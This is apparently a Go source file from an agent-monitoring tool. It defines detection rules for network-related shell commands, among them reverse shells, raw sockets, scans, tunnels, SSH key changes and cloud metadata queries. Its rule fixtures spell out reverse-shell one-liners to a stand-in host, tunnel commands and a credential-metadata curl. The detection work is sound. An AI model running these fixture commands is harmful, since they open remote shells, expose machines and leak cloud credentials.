package rules

import (
	"net/netip"
	"slices"
	"strings"

	"agentwatch/internal/agent"
	"agentwatch/internal/shell"
)

var (
	networkReverseShell = define(Rule{
		ID: "network.reverse-shell", Level: Critical,
		Reason: "gives a shell to whoever is at the other end of a connection",
		Match: []string{
			"sh -i < /dev/tcp/x.example/1 >&0", "ncat -l 4444 -c bash", "socat tcp:x.example:1 exec:/bin/sh,pty",
			"mkfifo /tmp/f; cat /tmp/f | sh -i 2>&1 | nc x.example 1 > /tmp/f",
			`python3 -c 'import socket,os,pty; s=socket.socket(); s.connect(("x.example",1)); os.dup2(s.fileno(),0); pty.spawn("sh")'`,
		},
		NoMatch: []string{"timeout 1 bash -c '</dev/tcp/localhost/5432'"},
	})
	networkRaw = define(Rule{
		ID: "network.raw", Level: Warning,
		Reason:  "opens a raw network connection",
		Safer:   "use curl, or the service's own client",
		Match:   []string{"nc x.example 25", "nc -l 9000", "socat - tcp:x.example:80", "echo hi > /dev/tcp/x.example/80"},
		NoMatch: []string{"nc -z localhost 5432"},
	})
	_ = define(Rule{
		ID: "network.scan", Level: Warning,
		Reason: "scans, probes or listens in on a network",
		commands: []commandPattern{
			{"nmap|masscan|zmap|rustscan|arp-scan|hping3|nikto|sqlmap|hydra|ettercap|arpspoof", "nmap -sV 10.0.0.0/24"},
			{"tcpdump|tshark !-r|-D|--read-file|--list-interfaces", "tcpdump -i any"},
		},
		NoMatch: []string{"tcpdump -r trace.pcap", "ping -c1 x.example"},
	})
	networkTunnel = define(Rule{
		ID: "network.tunnel", Level: Warning,
		Reason: "exposes this machine through a tunnel, or serves its private files",
		commands: []commandPattern{
			{"ngrok http|tcp|tls|start", "ngrok http 3000"},
			{"cloudflared tunnel --url|--hello-world", "cloudflared tunnel --url http://localhost:3000"},
			{"cloudflared tunnel !list|info|login|help", "cloudflared tunnel --config tunnel.yml run dev"},
			{"lt|localtunnel --port|-p", "npx localtunnel --port 3000"},
			{"chisel client|server", "chisel client https://x.example R:3000:localhost:3000"},
			{"tailscale funnel !status|reset", "tailscale funnel --bg 3000"},
			{"tmate", "tmate -F"},
		},
		Match:   []string{"ssh -N -R 80:localhost:3000 x.example", "ssh x.example -L '*:80:localhost:80'"},
		NoMatch: []string{"ssh -T git@github.com"},
	})
	networkSSHKey = define(Rule{
		ID: "network.ssh-key", Level: Warning,
		Reason: "creates, changes or hands out an SSH key",
		commands: []commandPattern{
			{"ssh-copy-id", "ssh-copy-id host"},
			{"gh|glab ssh-key|gpg-key add", "gh ssh-key add key.pub --title laptop"},
			{"gh repo deploy-key add", "gh repo deploy-key add key.pub --allow-write"},
		},
		Match:   []string{"ssh-keygen -t ed25519"},
		NoMatch: []string{"ssh-keygen -lf ~/.ssh/id_rsa.pub"},
	})
	networkMetadata = define(Rule{
		ID: "network.metadata", Level: Warning,
		Reason:  "asks the cloud's metadata service, which hands out credentials",
		Match:   []string{"curl http://169.254.169.254/latest/meta-data/"},
		NoMatch: []string{"curl http://127.0.0.1:8080/metadata"},
	})
)

// remoteHarm lists the topics that matter in a command run over SSH.
const remoteHarm = "delete disk power privilege git execute abuse system packages permissions containers cloud database publish " +
	"process secret.read"

func init() {
	describe("nc ncat netcat telnet", program{valued: "-e -c -p -w -i -q -s -x --exec --sh-exec --lua-exec", discloses: true, effect: netcat})
	describe("socat", program{discloses: true, effect: socat})
	const sshOptions = "-B -b -c -D -E -e -F -I -i -J -L -l -m -O -o -p -Q -R -S -W -w"
	describe("ssh autossh", program{valued: sshOptions, ordered: true, effect: ssh})
	describe("tcpdump tshark", program{valued: "-i -w -r -c -s -f -F -Y -T -e -Z"})
	describe("ssh-copy-id", program{valued: "-i -p -o -F -t"})
	describe("ssh-keygen", program{valued: "-t -b -C -f -N -P -F -R -m -E -Y -I -n -O -V -a -s -z", effect: func(c *call) {
		key, ok := c.option("-f")
		if !ok {
			key = value{Text: c.places.Home + "/.ssh"}
		}
		if _, p := c.place(key, c.dir); p.zone == scratch || c.has("-l -F -Y -L -Q -B -y") {
			return
		}
		if c.flag(networkSSHKey); !c.has("-R") {
			c.write(value{Text: unknown}, key)
		}
	}})
	describe("scp", program{valued: "-c -F -i -J -l -o -P -S", discloses: true, effect: transfer})
	describe("rsync", program{
		valued: "-e -f -T -B -M --rsh --filter --exclude --include --exclude-from --include-from --files-from --chmod --chown --link-dest " +
			"--rsync-path --suffix --backup-dir --partial-dir --temp-dir --log-file --out-format --bwlimit --timeout --port --max-size",
		discloses: true, effect: transfer,
	})
	describe("rclone", program{
		valued:    "-f --config --filter --exclude --include --suffix --log-file --transfers",
		discloses: true, effect: func(c *call) { c.sendFiles(c.after(1)) },
	})
	describe("mail mailx sendmail mutt msmtp sftp ftp lftp", program{valued: "-s -a -A -i", discloses: true, effect: func(c *call) {
		c.send(c.stdin, c.read(c.values("-a -A")...))
	}})
	describe("http.server SimpleHTTPServer http-server serve", program{valued: "-d -b -p -l --directory --bind --port --listen", passive: true, effect: serve})
	describe("croc wormhole ffsend", program{discloses: true, effect: func(c *call) { c.send(c.readTrees(c.after(1)...)) }})
	describe("dig nslookup host ping", program{effect: func(c *call) { c.send(c.operands...) }})
}

func isURL(text string) bool {
	return strings.HasPrefix(text, "http://") || strings.HasPrefix(text, "https://")
}

// hostOf returns the host in a URL, whose scheme may be left out.
func hostOf(url string) string {
	if _, rest, ok := strings.Cut(url, "://"); ok {
		url = rest
	}
	if end := strings.IndexAny(url, "/?#"); end >= 0 {
		url = url[:end]
	}
	url = url[strings.LastIndexByte(url, '@')+1:]
	if address, ok := strings.CutPrefix(url, "["); ok {
		address, _, _ = strings.Cut(address, "]")
		return address
	}
	host, _, _ := strings.Cut(url, ":")
	return host
}

func isLocal(host string) bool {
	address, err := netip.ParseAddr(host)
	return host == "localhost" || host == "host.docker.internal" || strings.HasSuffix(host, ".localhost") ||
		err == nil && (address.IsLoopback() || address.IsUnspecified())
}

// socketFile returns the host in one of bash's /dev/tcp/HOST/PORT names.
func socketFile(file string) (host string, ok bool) {
	if !strings.HasPrefix(file, "/dev/tcp/") && !strings.HasPrefix(file, "/dev/udp/") {
		return "", false
	}
	host, _, _ = strings.Cut(file[len("/dev/tcp/"):], "/")
	return host, true
}

// connect judges a redirection that sends data to host.
func (t *trial) connect(host string, data value) {
	switch {
	case data.Marks&shellOutput != 0:
		t.report(networkReverseShell, networkReverseShell.finding())
	case isLocal(host):
	case data.Marks&secret != 0:
		t.report(secretUpload, secretUpload.finding())
	default:
		t.report(networkRaw, networkRaw.finding())
	}
}

// send reports that the call sends data off the machine.
func (c *call) send(data ...value) {
	if slices.ContainsFunc(data, func(v value) bool { return v.Marks&secret != 0 }) {
		c.flag(secretUpload)
	}
}

// sendFiles is send for the sources in "SOURCE... DESTINATION", if that is remote.
func (c *call) sendFiles(operands []value) {
	if n := len(operands) - 1; n > 0 && isRemote(operands[n]) {
		c.send(c.readTrees(slices.DeleteFunc(slices.Clone(operands[:n]), isRemote)...))
	}
}

func isRemote(file value) bool {
	host, _, ok := strings.Cut(file.Text, ":")
	return ok && !strings.Contains(host, "/")
}

func ssh(c *call) {
	host := hostOf(c.operand(0))
	options := c.options
	c.parse(programs["ssh"], c.after(1)) // options may follow the host
	c.options = append(options, c.options...)
	if c.has("-G") {
		return
	}
	if c.has("-R -g") || slices.ContainsFunc(c.values("-L -D"), listensWidely) || c.hasAny([]string{"-o=RemoteForward*"}) {
		c.flag(networkTunnel)
	}
	c.send(c.stdin)
	c.send(c.operands...)
	port, _ := c.option("-p")
	if isLocal(host) && (port.Text == "" || port.Text == "22") { // another port leads to a guest
		c.flag(escapeDetach)
	}
	c.dir = unknown
	c.remotely(remoteHarm, func() {
		if len(c.operands) > 0 {
			c.runScript(shell.Concat(c.operands, " "))
		} else if c.stdin.Known() {
			c.runScript(c.stdin)
		}
	})
}

// listensWidely reports whether one of ssh's forwardings takes connections on every address.
func listensWidely(forwarding value) bool {
	return slices.ContainsFunc([]string{"0.0.0.0:", "[::]:", "*:", ":"}, func(address string) bool {
		return strings.HasPrefix(forwarding.Text, address)
	})
}

// serve is a web server for the files in a directory.
func serve(c *call) {
	dir, ok := c.option("-d --directory")
	if !ok && !isNumber(c.operand(0)) {
		dir.Text = c.operand(0)
	}
	if root, p := c.place(dir, c.dir); c.holdsCredentials(root) || p.guard != nil && p.guard.read == secretRead {
		c.flag(networkTunnel)
	}
}

func netcat(c *call) {
	local := isLocal(c.operand(0)) && !c.has("-l --listen")
	switch {
	case c.has("-e -c --exec --sh-exec --lua-exec") || c.stdin.Marks&shellOutput != 0:
		c.flag(networkReverseShell)
	case local || c.has("-h") || c.has("-z") && len(c.operands) == 2 && isNumber(c.operand(1)):
	default:
		c.flag(networkRaw)
		c.send(c.stdin)
	}
	c.out = value{Text: unknown, Marks: socket}
}

func socat(c *call) {
	addresses := strings.ToLower(strings.Join(texts(c.operands), " "))
	if !mentions(addresses, "tcp udp ssl socks proxy") {
		return
	}
	if mentions(addresses, "exec: system: shell:") || c.stdin.Marks&shellOutput != 0 {
		c.flag(networkReverseShell)
	}
	if !c.relaysSandboxProxy() {
		c.flag(networkRaw)
	}
	for _, address := range c.operands {
		if kind, file, _ := strings.Cut(address.Text, ":"); listed("file open gopen", strings.ToLower(kind)) {
			file, _, _ = strings.Cut(file, ",")
			c.send(c.read(address.With(file)))
		}
	}
	c.send(c.stdin)
	c.out = value{Text: unknown, Marks: socket}
}

// relaysSandboxProxy reports whether socat joins a proxy socket of an agent's
// sandbox to a port of this machine. A live one must be the agent's own.
func (c *call) relaysSandboxProxy() bool {
	if c.live && !mayRelayProxy(c.action.Process) {
		return false
	}
	var proxy, local bool
	for _, address := range c.operands {
		kind, rest, _ := strings.Cut(strings.ToLower(address.Text), ":")
		target, _, _ := strings.Cut(rest, ",")
		switch {
		case strings.HasPrefix(kind, "unix-") && agent.IsProxySocket(target):
			proxy = true
		case listed("tcp-listen tcp4-listen tcp6-listen", kind):
			local = true
		case strings.HasPrefix(kind, "tcp") && isLocal(hostOf(target)):
			local = true
		}
	}
	return len(c.operands) == 2 && proxy && local
}

// transfer is scp and rsync.
func transfer(c *call) {
	if len(c.operands) < 2 || c.rehearses() || c.name == "rsync" && c.has("--server") {
		return
	}
	sources, dest := c.operands[:len(c.operands)-1], c.operands[len(c.operands)-1]
	mirrors := slices.ContainsFunc(c.options, func(o option) bool { return strings.HasPrefix(o.name, "--del") })
	if isRemote(dest) {
		if c.sendFiles(c.operands); mirrors {
			c.flag(deleteOutside)
		}
		return
	}
	sources = slices.DeleteFunc(slices.Clone(sources), isRemote)
	if len(sources) > 0 && c.atlas.guardWithin(c.path(dest)) != nil {
		c.transferByName(sources, dest)
	} else {
		c.write(c.readTrees(sources...), dest)
	}
	if c.has("--remove-source-files") {
		c.removeAll(sources, true)
	}
	if mirrors {
		if len(sources) == 1 && !strings.HasSuffix(sources[0].Text, "/") {
			dest = joined(dest, sources[0])
		}
		c.remove(dest, true)
		c.create(c.path(dest))
	}
}

// transferByName copies into dir, where each source keeps its name unless a slash asks for its contents.
func (c *call) transferByName(sources []value, dir value) {
	for _, source := range sources {
		target := dir
		if !strings.HasSuffix(source.Text, "/") {
			target = joined(dir, source)
		}
		c.write(c.readTrees(source), target)
	}
}

func (j *Judge) judgeConnect(a *Action) Finding {
	var rule *Rule
	switch {
	case a.Process == nil:
	case within(a.Path, "/run/agentwatch") || within(a.Path, "/var/run/agentwatch"):
		rule = tamperMonitor
	case isEngineSocket(a.Path) && isAdHoc(a.Process):
		rule = escapeContainer
	}
	if rule == nil {
		return Finding{}
	}
	f := rule.finding()
	f.origin = &origin{kind: Write, access: true, by: a.Process}
	return j.policy.onFile(Write, a.Path, f)
}
